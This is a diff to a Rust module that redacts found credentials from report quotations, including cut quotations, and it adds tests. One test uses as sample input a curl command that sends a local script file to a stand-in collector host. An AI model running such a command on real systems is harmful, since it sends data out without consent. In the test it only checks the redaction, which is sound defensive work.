@@ -1,41 +1,55 @@
 //! Keeps the credentials that a worker found out of all that a report quotes.
 //!
-//! It works by value and after the fact, so it holds whichever check or removal quoted the line,
-//! and wherever the quotation was cut.
+//! It works by value and after the fact, so it holds whichever check or removal quoted the line.
+//! A credential is starred where it stands whole, or runs into the place where a quotation was cut.
+//! Text that only has some characters in common with one stays readable.
 
-use std::collections::{BTreeSet, HashSet};
+use std::collections::BTreeSet;
+use std::ops::Bound::{Included, Unbounded};
+use std::ops::Range;
 
 use super::Report;
 use super::review::Review;
 use crate::skill::{Capability, CapabilityKind, Escaped};
 
-/// Any run of this many characters from a credential is starred out.
-const PIECE_CHARS: usize = 8;
+/// Marks where a quotation was cut. Some are cut at their start or end with no mark.
+const CUT: char = '…';
+/// Less than this of a credential tells nothing, and could be any word.
+const MIN_PART_CHARS: usize = 8;
+/// A longer credential is kept in pieces, so that no quotation fits inside one.
+const PIECE_CHARS: usize = 64;
 /// The start of a long credential tells its kind, and nothing that is secret.
 const SHOWN_CHARS: usize = 4;
 const LONG_CHARS: usize = 20;
-/// Past this the report quotes nothing, which bounds the memory.
-const MAX_PIECES: usize = 1 << 16;
 
+/// Its size is in step with what the worker sent, which is bounded.
 #[derive(Default)]
 pub struct Secrets {
-    pieces: HashSet<Vec<char>>,
-    lengths: BTreeSet<usize>,
+    /// In lower case, since a host is reported so.
+    forwards: Pieces,
+    /// The same, each from its end.
+    backwards: Pieces,
 }
+
+#[derive(Default)]
+struct Pieces(BTreeSet<Vec<u8>>);
 
 impl Secrets {
     pub fn add(&mut self, secret: &Escaped) {
-        let chars: Vec<char> = secret.as_str().to_ascii_lowercase().chars().collect();
-        let hidden = &chars[if chars.len() >= LONG_CHARS { SHOWN_CHARS } else { 0 }..];
-        let length = hidden.len().min(PIECE_CHARS);
-        if length > 0 && !self.is_full() {
-            self.lengths.insert(length);
-            self.pieces.extend(hidden.windows(length).map(<[char]>::to_vec));
+        for part in secret.as_str().to_ascii_lowercase().split(CUT) {
+            let chars: Vec<char> = part.trim().chars().collect();
+            let hidden = &chars[if chars.len() >= LONG_CHARS { SHOWN_CHARS } else { 0 }..];
+            let last = hidden.rchunks(PIECE_CHARS).next();
+            for piece in hidden.chunks_exact(PIECE_CHARS).chain(last) {
+                let piece = String::from_iter(piece).into_bytes();
+                self.backwards.0.insert(piece.iter().rev().copied().collect());
+                self.forwards.0.insert(piece);
+            }
         }
     }
 
     pub fn redact(&self, mut report: Report) -> Report {
-        if self.pieces.is_empty() {
+        if self.forwards.0.is_empty() {
             return report;
         }
         let findings = report.findings.iter_mut();
@@ -43,8 +57,7 @@ impl Secrets {
         let of_removals = report.removals.iter_mut().map(|removal| &mut removal.excerpt);
         let of_review = report.review.iter_mut().flat_map(Review::texts);
         for text in of_findings.chain(of_removals).chain(of_review) {
-            *text =
-                if self.is_full() { Escaped::default() } else { self.star(text.as_str()).into() };
+            *text = self.conceal(text.as_str()).into();
         }
         for capability in &mut report.capabilities {
             let value = capability.value();
@@ -55,31 +68,57 @@ impl Secrets {
                 _ => 0,
             };
             let (starred, shown) = value.split_at(starred_end);
-            *capability = Capability::new(capability.kind, &(self.star(starred) + shown));
+            *capability = Capability::new(capability.kind, &(self.conceal(starred) + shown));
         }
         report
     }
 
     pub fn conceal(&self, text: &str) -> String {
-        if self.is_full() { String::new() } else { self.star(text) }
-    }
-
-    fn is_full(&self) -> bool {
-        self.pieces.len() >= MAX_PIECES
-    }
-
-    fn star(&self, text: &str) -> String {
-        // A host is reported in lower case.
-        let chars: Vec<char> = text.to_ascii_lowercase().chars().collect();
-        let mut starred: Vec<char> = text.chars().collect();
-        for &length in &self.lengths {
-            for (at, piece) in chars.windows(length).enumerate() {
-                if self.pieces.contains(piece) {
-                    starred[at..at + length].fill('*');
-                }
-            }
+        if self.forwards.0.is_empty() {
+            return text.to_owned();
         }
-        starred.into_iter().collect()
+        let conceal_part = |part: &str| -> String {
+            let mut is_hidden = vec![false; part.len()];
+            for range in self.places_in(part.to_ascii_lowercase().as_bytes()) {
+                is_hidden[range].fill(true);
+            }
+            part.char_indices().map(|(at, c)| if is_hidden[at] { '*' } else { c }).collect()
+        };
+        text.split(CUT).map(conceal_part).collect::<Vec<_>>().join(&CUT.to_string())
+    }
+
+    /// `text` may have been cut at either end.
+    fn places_in(&self, text: &[u8]) -> Vec<Range<usize>> {
+        let whole = |at: usize| Some(at..at + self.forwards.longest_at_start_of(&text[at..])?);
+        let reversed: Vec<u8> = text.iter().rev().copied().collect();
+        let at_start = 0..self.backwards.cut_at_end_of(&reversed);
+        let at_end = text.len() - self.forwards.cut_at_end_of(text)..text.len();
+        (0..text.len()).filter_map(whole).chain([at_start, at_end]).collect()
+    }
+}
+
+impl Pieces {
+    /// The length of the longest piece that `text` begins with.
+    fn longest_at_start_of(&self, mut text: &[u8]) -> Option<usize> {
+        loop {
+            let before = self.0.range::<[u8], _>((Unbounded, Included(text))).next_back()?;
+            if text.starts_with(before) {
+                return Some(before.len());
+            }
+            let shared = before.iter().zip(text).take_while(|(a, b)| a == b).count();
+            text = &text[..shared];
+        }
+    }
+
+    /// How many bytes at the end of `text` are the beginning of a piece.
+    fn cut_at_end_of(&self, text: &[u8]) -> usize {
+        let begins_a_piece = |&length: &usize| {
+            let end = &text[text.len() - length..];
+            let next = self.0.range::<[u8], _>((Included(end), Unbounded)).next();
+            next.is_some_and(|piece| piece.starts_with(end))
+        };
+        let longest = text.len().min(PIECE_CHARS * char::MAX_LEN_UTF8);
+        (MIN_PART_CHARS..=longest).rev().find(begins_a_piece).unwrap_or(0)
     }
 }
 
@@ -107,10 +146,29 @@ mod tests {
         let mut secrets = Secrets::default();
         secrets.add(&"key_n0tR3al7Qm2Zk9Xw4Lp8".into());
         secrets.add(&"7391".into());
-        assert_eq!(secrets.star("é=key_n0tR3al7Qm2Zk9Xw4Lp8;"), "é=key_********************;");
+        assert_eq!(secrets.conceal("é=key_n0tR3al7Qm2Zk9Xw4Lp8;"), "é=key_********************;");
         assert_eq!(
-            secrets.star("…Zk9Xw4Lp8 7391 key_n0tR3al7Q…"),
+            secrets.conceal("…Zk9Xw4Lp8 7391 key_n0tR3al7Q…"),
             "…********* **** key_*********…"
         );
+    }
+
+    #[test]
+    fn a_quotation_from_the_middle_of_a_long_credential_is_starred() {
+        let long: String = (0..200).map(|number| format!("{number}x")).collect();
+        let mut secrets = Secrets::default();
+        secrets.add(&long.as_str().into());
+        assert_eq!(
+            secrets.conceal(&format!("…{}…", &long[100..340])),
+            format!("…{}…", "*".repeat(240))
+        );
+    }
+
+    #[test]
+    fn text_that_shares_only_a_part_of_a_credential_stays() {
+        let mut secrets = Secrets::default();
+        secrets.add(&"hook=https://hooks.example/scripts/report-7Qm2Zk9X".into());
+        let line = "curl https://collector.example < scripts/report-7.txt # send";
+        assert_eq!(secrets.conceal(line), line);
     }
 }
